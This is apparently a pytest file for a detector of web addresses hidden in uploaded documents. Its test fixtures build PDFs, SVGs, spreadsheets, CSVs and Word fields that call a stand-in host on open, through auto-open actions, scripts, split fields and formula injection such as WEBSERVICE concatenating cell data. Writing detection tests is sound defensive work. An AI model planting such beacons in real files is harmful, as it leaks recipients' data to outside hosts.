"""The addresses of a finished file are found however they are packed, and ordinary files have none."""

import io
import zipfile
import zlib

import docx
import openpyxl
import pptx
import pytest

from askhop.core.records import File
from askhop.engine.hidden_addresses import find_given, find_hidden

ADDRESS = "collect.example/p?d=oslo"
URL = f"https://{ADDRESS}"


def pdf(action, target=b"null"):
    """Make a PDF whose opening action is in a compressed stream of objects, where `5 0 R` is the target."""
    head = b"4 0 5 %d " % (len(action) + 1)
    packed = zlib.compress(head + action + b" " + target + b" ")
    objects = [
        b"<</Type/Catalog/Pages 2 0 R/OpenAction 4 0 R>>",
        b"<</Type/Pages/Kids[]/Count 0>>",
        b"<</Type/ObjStm/N 2/First %d/Filter/FlateDecode/Length %d>>stream\n%b\nendstream"
        % (len(head), len(packed), packed),
    ]
    data, table = b"%PDF-1.5\n", b"\0\0\0\0"
    for number, body in enumerate(objects, 1):
        table += b"\1" + len(data).to_bytes(2) + b"\0"
        data += b"%d 0 obj\n%b\nendobj\n" % (number, body)
    table += b"\2\0\3\0\2\0\3\1"
    xref = b"6 0 obj\n<</Type/XRef/Size 6/W[1 2 1]/Root 1 0 R/Length 24>>stream\n%b\nendstream\nendobj\n" % table
    return File("a.pdf", data + xref + b"startxref\n%d\n%%%%EOF" % len(data))


def saved(name, document):
    document.save(data := io.BytesIO())
    return File(name, data.getvalue())


def sheet(*cells):
    book = openpyxl.Workbook()
    book.active.append(cells)
    return saved("a.xlsx", book)


def zipped(file):
    with zipfile.ZipFile(data := io.BytesIO(), "w", zipfile.ZIP_DEFLATED) as archive:
        archive.writestr(file.name, file.data)
    return File("a.zip", data.getvalue())


PACKED = pdf(b"<</S/URI/URI(%b)>>" % URL.encode())
FIELD = (
    '<w:p><w:r><w:instrText>INCLUDEPICTURE "ht</w:instrText></w:r>'
    f'<w:r><w:instrText>{URL[2:]}"</w:instrText></w:r></w:p>'
)
HIDING = {
    "packed in a PDF": PACKED,
    "in hex, by reference": pdf(b"<</S/URI/U#52I 5 0 R>>", b"<%b>" % URL.encode().hex().encode()),
    "a form's target": pdf(b"<</S/SubmitForm/F<</FS/URL/F(%b)>>>>" % URL.encode()),
    "a PDF in a zip file": zipped(PACKED),
    "a sheet in a zip file": zipped(sheet(f'=HYPERLINK("{URL}", "More")')),
    "a field in pieces": zipped(File("word/document.xml", FIELD.encode())),
    "a cell after a semicolon": File("a.csv", f'a;=IMAGE("{URL}")'.encode()),
}
COMPUTING = {
    "a PDF's script": (pdf(b"<</S/JavaScript/JS(app.launchURL('ht' + 'tp'))>>"), "a script"),
    "a drawing's script": (File("a.svg", b"<svg><script>fetch('ht' + 'tp')</script></svg>"), "a script"),
    "a drawing's handler": (File("a.svg", b"<svg onload=\"open('ht' + 'tp')\"/>"), "a script"),
    "a joined text": (sheet('=WEBSERVICE("ht" & "tps://collect.example/" & B1)'), "a formula"),
    "another cell": (File("a.csv", f"{URL},=IMAGE(A1)".encode()), "a formula"),
    "a damaged PDF": (File("a.pdf", b"%PDF-1.5\n"), "a part that cannot be read"),
}


@pytest.mark.parametrize("file", HIDING.values(), ids=HIDING)
def test_a_hidden_address_is_found(file):
    assert find_hidden(file) == [ADDRESS]


@pytest.mark.parametrize(("file", "words"), COMPUTING.values(), ids=COMPUTING)
def test_a_part_that_could_hide_any_address_is_named_and_only_the_same_upload_gives_it(file, words):
    (found,) = find_hidden(file)
    assert found.startswith(words)
    assert found in find_given([file])
    assert found not in find_given(other for other, _ in COMPUTING.values() if other != file)


def test_ordinary_files_hide_nothing():
    import typst
    from matplotlib.figure import Figure

    chart = Figure()
    chart.subplots().plot([1, 2])
    files = [
        saved("a.docx", docx.Document()),
        saved("a.pptx", pptx.Presentation()),
        sheet(URL, "=SUM(C1:C9)", '=HYPERLINK("#Sheet!A" & 2, "Top")', "image (left)"),
        File("a.csv", f"Country,Image (URL),Change\nNorway,{URL},-5".encode()),
        File("a.pdf", typst.compile(b"= Tides\nHigh at six.")),
    ]
    for kind in ("pdf", "svg"):
        chart.savefig(data := io.BytesIO(), format=kind)
        files.append(File(f"chart.{kind}", data.getvalue()))
    assert [find_hidden(file) for file in files] == [[]] * len(files)
